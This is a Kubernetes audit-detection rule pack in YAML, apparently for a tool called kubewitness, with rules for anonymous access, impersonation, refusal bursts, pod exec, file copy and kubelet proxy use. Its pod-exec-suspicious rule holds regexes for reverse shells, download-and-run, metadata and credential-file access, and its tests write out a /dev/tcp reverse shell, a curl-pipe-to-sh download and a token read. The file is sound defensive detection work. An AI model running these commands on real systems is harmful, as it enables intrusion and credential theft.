pack: access
description: Who calls the API, from where, what they are refused, and who enters pods and nodes.
params:
  # For user-not-allowed, such as "*@example.com".
  allowedUsers: []
  adminUsers: [admin, cluster-admin, kubernetes-admin, kubernetes-super-admin, "kube:admin", "system:admin", masterclient]
  publicPaths: ["/healthz*", "/livez*", "/readyz*", "/version*", "/.well-known/*", "/openid/*"]
  # For blocked-address: CIDR blocks, such as today's Tor exits.
  blockedNetworks: []
  trustedNetworks: [10.0.0.0/8, 172.16.0.0/12, 192.168.0.0/16, 100.64.0.0/10, 127.0.0.0/8, 169.254.0.0/16, "::1/128", "fc00::/7", "fe80::/10"]
  burstOfRefusals: 20
  burstOfKinds: 25

variables:
  # Only the last address is not the caller's to choose.
  - name: address
    expression: event.?sourceIPs.orValue([]).reverse()[?0].orValue('')
  - name: isFrom
    parameters: [networks]
    expression: isIP(variables.address) && networks.exists(network, cidr(network).containsIP(variables.address))
  - name: caller
    expression: event.?user.?username.orValue('')
  - name: isMachine
    expression: variables.caller.matches('^system:(serviceaccount:|node:|kube-)')
  - name: what
    expression: >-
      request.verb + ' ' + (request.resource.resource == '' ? event.requestURI.split('?')[0] :
      request.resource.resource + (request.subResource == '' ? '' : '/' + request.subResource))
  - name: command
    expression: queryValues(event.requestURI, 'command')
  # A failure further on, such as an unreachable kubelet, does not undo that it was allowed.
  - name: podExists
    expression: event.?responseStatus.?code.orValue(0) != 404

defaults:
  match: {resources: ["*/*"], verbs: ["*"], origins: [manual, automation]}
  testDefaults: {resource: pods, verb: list, namespace: shop}

rules:
  - id: anonymous-request
    severity: high
    description: A request without credentials is allowed, other than a health check. Critical if it writes.
    advice: Remove the binding that allows it (grantedBy names it), or start the apiserver with --anonymous-auth=false.
    attack: [T1078.001, T1190]
    controls: [nist:AC-2(12), soc2:CC6.1]
    match: {resources: ["*/*"], verbs: ["*"], origins: [manual], outcomes: [applied, no-op]}
    when: >-
      actor.name == 'system:anonymous' && (request.resource.resource == '' ? !matchesAny(event.requestURI, params.publicPaths)
      : !(request.verb == 'get' && request.namespace == 'kube-public' && request.name == 'cluster-info'))
    severityExpression: "request.verb in ['get', 'list', 'watch'] ? '' : 'critical'"
    once: {by: "[variables.address, variables.what, request.namespace]", within: 1h}
    message: An anonymous caller at {{ variables.address }} was allowed to {{ variables.what }}
    tests:
      - {name: a read, actor: "system:anonymous", fires: true, severity: high}
      - {name: a pod is created, actor: "system:anonymous", verb: create, operation: create, fires: true, severity: critical}
      - {name: kubeadm's discovery, actor: "system:anonymous", resource: configmaps, verb: get, namespace: kube-public, objectName: cluster-info, fires: false}
      - {name: refused, actor: "system:anonymous", outcome: denied, fires: false}

  - id: user-not-allowed
    severity: high
    enabled: false
    description: A person or pipeline that allowedUsers does not list uses the API. Set that param, then enable the rule.
    advice: Add them to the list, or take their access away.
    attack: [T1078]
    controls: [nist:AC-2(12), soc2:CC6.2]
    when: actor.name != 'system:anonymous' && !matchesAny(actor.name, params.allowedUsers)
    once: {by: actor.name, within: 1d}
    message: "{{ actor.name }} is not an allowed user"
    tests:
      - {name: a stranger, params: {allowedUsers: ["*@example.com"]}, fires: true}
      - {name: a colleague, params: {allowedUsers: ["*@example.com"]}, actor: bob@example.com, fires: false}

  - id: admin-credential-used
    severity: low
    description: A built-in administrator's credential, or one in system:masters, is used. Reported once a day.
    advice: It names no person, and system:masters cannot be revoked. Keep it for emergencies.
    attack: [T1078.001]
    controls: [cis:5.1.7, nist:AC-6(9), pci:10.2.1.2]
    when: matchesAny(actor.name, params.adminUsers) || 'system:masters' in actor.groups
    once: {by: actor.name, within: 1d}
    message: "{{ actor.name }}{{ 'system:masters' in actor.groups ? ', in system:masters,' : '' }} was used from {{ variables.address }}"
    tests:
      - {name: kubeadm's, actor: kubernetes-admin, fires: true}
      - {name: system:masters, actor: {groups: ["system:masters"]}, fires: true}
      - {name: a named person, fires: false}

  - id: privileged-impersonation
    severity: high
    description: Someone impersonates system:masters, a node, an administrator or a service account of kube-system.
    advice: Limit their impersonate permission with resourceNames.
    attack: [T1134]
    controls: [cis:5.1.8, nist:AC-6(9), pci:10.2.1.2]
    match: {resources: ["*/*"], verbs: ["*"], origins: [manual, automation], outcomes: [applied, no-op, failed]}
    when: >-
      actor.via != 'credential' && has(event.impersonatedUser) && [event.impersonatedUser].all(user,
        user.?groups.orValue([]).exists(group, group in ['system:masters', 'system:nodes', 'kubeadm:cluster-admins']) ||
        user.username.matches('^system:(node:|kube-|apiserver$|serviceaccount:kube-system:)') ||
        matchesAny(user.username, params.adminUsers))
    # An access proxy does this by design for its administrators.
    severityExpression: "actor.via == 'proxy' ? 'low' : ''"
    once: {by: "[actor.name, event.impersonatedUser]", within: 1h}
    message: "{{ variables.caller }} acted as {{ event.impersonatedUser.username }}, in {{ event.impersonatedUser.?groups.orValue([]) }}"
    testDefaults: {resource: pods, verb: list, actor: {via: impersonation}}
    tests:
      - {name: system:masters, event: {impersonatedUser: {username: bob, groups: ["system:masters"]}}, fires: true}
      - {name: a colleague, event: {impersonatedUser: {username: bob}}, fires: false}

  - id: blocked-address
    severity: high
    enabled: false
    description: >-
      A request is allowed from one of blockedNetworks, such as a Tor exit. Set that param, then enable the rule.
      It judges every request.
    advice: Replace the credential, and limit the networks that can reach the apiserver.
    attack: [T1090.003]
    controls: [nist:SI-4, soc2:CC6.1]
    match: {resources: ["*/*"], verbs: ["*"]}
    when: isFrom(params.blockedNetworks)
    once: {by: "[actor.name, variables.address]", within: 1h}
    message: "{{ actor.name }} called from the blocked address {{ variables.address }}"
    tests:
      - {name: listed, params: {blockedNetworks: [198.51.100.0/24]}, event: {sourceIPs: [198.51.100.7]}, fires: true}
      - {name: only claimed, params: {blockedNetworks: [198.51.100.0/24]}, event: {sourceIPs: [198.51.100.7, 10.0.0.1]}, fires: false}

  - id: machine-credential-outside
    severity: high
    enabled: false
    description: >-
      The credential of a pod, node or control plane component is used from outside trustedNetworks. Add your nodes'
      public addresses to that param, then enable the rule. It judges every request.
    advice: The credential has left the cluster. Delete the pod or rotate the certificate, and look at what it did.
    attack: [T1528, T1550.001]
    controls: [nist:AC-2(12), soc2:CC7.2]
    match: {resources: ["*/*"], verbs: ["*"], outcomes: [applied, denied]}
    when: variables.isMachine && isIP(variables.address) && !isFrom(params.trustedNetworks)
    once: {by: "[variables.caller, variables.address]", within: 1d}
    message: The credential of {{ variables.caller }} was used from {{ variables.address }}
    testDefaults: {resource: pods, verb: list, origin: controller, actor: "system:serviceaccount:shop:web"}
    tests:
      - {name: from the internet, event: {sourceIPs: [198.51.100.7]}, fires: true}
      - {name: from a pod, event: {sourceIPs: [10.0.0.7]}, fires: false}

  - id: request-refused
    severity: info
    description: A person or pipeline is refused for want of permission. Reported once a day for each kind of request.
    advice: One is usually a slip. Look for what the same actor did next.
    attack: [T1613]
    controls: [pci:10.2.1.4, nist:AU-2]
    match: {resources: ["*/*"], verbs: ["*"], origins: [manual, automation], outcomes: [denied]}
    when: actor.name != 'system:anonymous' && event.?annotations[?'authorization.k8s.io/decision'].orValue('') == 'forbid'
    once: {by: "[actor.name, variables.what]", within: 1d}
    message: "{{ actor.name }} may not {{ variables.what }}"
    testDefaults: {resource: pods, verb: list, outcome: denied}
    tests:
      - {name: by RBAC, event: {annotations: {authorization.k8s.io/decision: forbid}}, fires: true, message: list pods}
      - {name: by admission, fires: false}

  - id: refusal-burst
    severity: medium
    description: One caller gets many 401 or 403 answers within a minute. Low for a controller, which is usually misconfigured.
    advice: Someone is finding out what a credential can do. Check what did succeed.
    attack: [T1613, T1110]
    controls: [pci:10.2.1.4, nist:AC-2(12), soc2:CC7.2]
    match: {resources: ["*/*"], verbs: ["*"], outcomes: [denied]}
    variables:
      - {name: nameless, expression: "variables.caller in ['', 'system:anonymous']"}
      - {name: who, expression: "variables.nameless ? 'A caller at ' + variables.address : actor.name"}
    when: event.?responseStatus.?code.orValue(0) in [401, 403]
    severityExpression: "origin == 'controller' || variables.nameless ? 'low' : ''"
    threshold: {by: variables.who, count: params.burstOfRefusals, within: 1m}
    once: {by: variables.who, within: 6h}
    message: "{{ variables.who }} was refused {{ params.burstOfRefusals }} times within a minute"
    testDefaults: {resource: pods, verb: list, outcome: denied}
    tests:
      - {name: the twentieth, earlier: [{times: 19}], fires: true}
      - {name: the nineteenth, earlier: [{times: 18}], fires: false}
      - {name: the twenty-first, earlier: [{times: 20}], fires: false}
      - {name: spread over callers, earlier: [{times: 19, actor: bob}], fires: false}

  - id: wide-enumeration
    severity: low
    description: Someone lists many different kinds of resource within a minute.
    advice: Backup tools and dashboards do this too. From a borrowed or new identity it is reconnaissance.
    attack: [T1613]
    controls: [nist:AC-2(12), soc2:CC7.2]
    match: {resources: ["*"], verbs: [list], origins: [manual, automation], outcomes: [applied, denied]}
    severityExpression: "actor.borrowed ? 'medium' : ''"
    threshold: {by: actor.name, distinct: "[request.resource.group, request.resource.resource]", count: params.burstOfKinds, within: 1m}
    once: {by: actor.name, within: 1d}
    message: "{{ actor.name }} listed {{ params.burstOfKinds }} kinds of resource within a minute"
    tests:
      - {name: three of three, params: {burstOfKinds: 3}, earlier: [{resource: nodes}, {resource: services}], fires: true}
      - {name: one kind often, params: {burstOfKinds: 3}, earlier: [{times: 9}], fires: false}

  - id: permission-self-check
    severity: medium
    description: A service account or node asks what it may do, with an interactive client.
    advice: It is the first thing done with a stolen token. Find out who holds it.
    attack: [T1069, T1087]
    controls: [nist:AC-2(12), soc2:CC7.2]
    match:
      resources: [selfsubjectrulesreviews.authorization.k8s.io, selfsubjectaccessreviews.authorization.k8s.io]
      verbs: [create]
      origins: [manual, automation]
    when: variables.isMachine && actor.via != 'proxy'
    severityExpression: "origin == 'manual' ? '' : 'low'"
    once: {by: variables.caller, within: 1d}
    message: Someone with the credential of {{ variables.caller }} asked what it may do
    testDefaults: {verb: create}
    tests:
      - {name: a service account, actor: {as: "system:serviceaccount:shop:web", via: token}, fires: true}
      - {name: a person, fires: false}

  - id: pod-exec
    severity: low
    description: Someone runs a command in a pod or attaches to it. Medium in kube-system. Reported once an hour for each pod.
    advice: What happens inside is not in the audit log. Check that it belongs to an incident or a change.
    attack: [T1609]
    controls: [nist:AC-6(9), pci:10.2.1.2, soc2:CC6.1]
    match: {resources: [pods/exec, pods/attach], verbs: [get, create], outcomes: [applied, failed]}
    when: variables.podExists
    severityExpression: "origin != 'controller' && request.namespace == 'kube-system' ? 'medium' : ''"
    once: {by: "[actor.name, request.namespace, origin == 'controller' ? '' : request.name]", within: 1h}
    # Only the program is named, since arguments can hold passwords.
    message: "{{ actor.name }} {{ size(variables.command) > 0 ? 'ran ' + variables.command[0] + ' in' : 'attached to' }} the pod"
    testDefaults: {verb: create, namespace: shop, objectName: web}
    tests:
      - {name: a shell, event: {requestURI: "/?command=sh&stdin=true"}, fires: true, message: ran sh in}
      - {name: no such pod, outcome: failed, code: 404, fires: false}

  - id: pod-exec-suspicious
    severity: high
    description: A command run in a pod opens a reverse shell, downloads a file, or reaches for cloud metadata or credential files.
    advice: Treat the pod and its credentials as compromised until the actor explains it. kubewitness explain shows the command.
    attack: [T1059, T1105, T1552.001, T1552.005]
    controls: [nist:SI-4, soc2:CC7.2]
    match: {resources: [pods/exec], verbs: [get, create], outcomes: [applied, failed, denied]}
    variables:
      - name: signs
        expression: >-
          {'opens a reverse shell': r'/dev/(tcp|udp)/|\b(nc|ncat|netcat)\b.* -\w*[ec]\b|\bsocat\b.*\b(?i:exec):|\bmkfifo\b.*\bnc\b|pty\.spawn',
           'downloads a file': r'\b(curl|wget)\b.*(\|\s*(ba|z|da)?sh\b|\bchmod\b)|\bcurl\b.* -[a-zA-Z]*[oO] *(/(tmp|var|usr|bin|dev/shm)|https?:)|\bwget\b +(-q +)?https?:',
           'asks the cloud metadata service': r'169\.254\.169\.254|169\.254\.170\.2|metadata\.google\.internal|fd00:ec2::254',
           'reads a credential file': r'serviceaccount/token|/etc/shadow|\.aws/credentials|\.kube/config|\.ssh/id_|/etc/kubernetes/(pki|\S*\.conf)|/proc/\S+/environ'}
    each: variables.signs.filter(sign, variables.command.join(' ').matches(variables.signs[sign]))
    message: The command {{ item }}
    testDefaults: {verb: create, namespace: shop, objectName: web}
    tests:
      - {name: a reverse shell, event: {requestURI: "/?command=bash&command=-c&command=sh+-i+%3E%26+/dev/tcp/192.0.2.1/53"}, fires: true, message: reverse}
      - {name: a download, event: {requestURI: "/?command=sh&command=-c&command=curl+example.com/x+%7C+sh"}, fires: true, message: downloads}
      - {name: metadata, event: {requestURI: "/?command=curl&command=169.254.169.254"}, fires: true, message: metadata}
      - {name: the token, event: {requestURI: "/?command=cat&command=/run/secrets/kubernetes.io/serviceaccount/token"}, fires: true}
      - {name: a health check, event: {requestURI: "/?command=curl&command=-so&command=/dev/null&command=localhost/healthz"}, fires: false}

  - id: pod-file-copy
    severity: medium
    description: Files are copied into or out of a pod, as kubectl cp does it.
    advice: Check what was copied. A file copied in is in no image and no review.
    attack: [T1005, T1105]
    controls: [nist:AC-6(9), soc2:CC6.1]
    match: {resources: [pods/exec], verbs: [get, create], origins: [manual, automation], outcomes: [applied, failed]}
    variables:
      - name: line
        expression: variables.command.join(' ')
    when: variables.podExists && variables.line.matches(r'^(sh -c )?tar (\S+ )*-?[a-z]*[cx][a-z]*f -( |$)')
    severityExpression: "origin == 'manual' ? '' : 'low'"
    message: "Files were copied {{ variables.line.matches(r' -?[a-z]*c[a-z]*f -') ? 'out of' : 'into' }} the pod: {{ variables.line }}"
    testDefaults: {verb: create, namespace: shop, objectName: web}
    tests:
      - {name: out, event: {requestURI: "/?command=tar&command=cf&command=-&command=/data"}, fires: true, message: out of}
      - {name: in, event: {requestURI: "/?command=tar&command=-xmf&command=-&command=-C&command=/tmp"}, fires: true, message: into}
      - {name: an archive is listed, event: {requestURI: "/?command=tar&command=tf&command=a.tar"}, fires: false}

  - id: pod-port-forward
    severity: low
    description: Someone forwards a port to a pod, past network policies. Reported once an hour for each pod.
    advice: Check that they are meant to reach this service directly.
    attack: [T1572]
    controls: [nist:AC-6(9), soc2:CC6.1]
    match: {resources: [pods/portforward], verbs: [get, create], outcomes: [applied, failed]}
    when: variables.podExists
    once: {by: "[actor.name, request.namespace, request.name]", within: 1h}
    message: "{{ actor.name }} forwarded a port to the pod"
    testDefaults: {verb: create, namespace: shop, objectName: web}
    tests:
      - {name: allowed, fires: true}
      - {name: refused, outcome: denied, fires: false}

  - id: node-proxy-used
    severity: high
    description: The kubelet's API is reached through nodes/proxy, for more than metrics.
    advice: It can run commands in any pod on the node, past admission. Take nodes/proxy away from this actor.
    attack: [T1611, T1609]
    controls: [cis:5.1.10, nist:AC-6(9)]
    match: {resources: [nodes/proxy], verbs: ["*"], outcomes: [applied, failed], controlPlane: false}
    variables:
      - name: path
        expression: event.requestURI.split('?')[0].split('/proxy', 2)[?1].orValue('')
    when: "!variables.path.matches('^/(metrics|stats|healthz)(/[a-z]+)*/?$')"
    severityExpression: "variables.path.matches('/(exec|run|attach|portForward|checkpoint)/') ? '' : origin == 'controller' ? 'low' : 'medium'"
    once: {by: "[actor.name, variables.path]", within: 1h}
    message: "{{ actor.name }} called the kubelet's {{ variables.path }}"
    testDefaults: {verb: get, objectName: a}
    tests:
      - {name: a command, event: {requestURI: /api/v1/nodes/a/proxy/run/shop/web/app}, fires: true, severity: high}
      - {name: metrics, event: {requestURI: /api/v1/nodes/a/proxy/metrics/cadvisor}, fires: false}
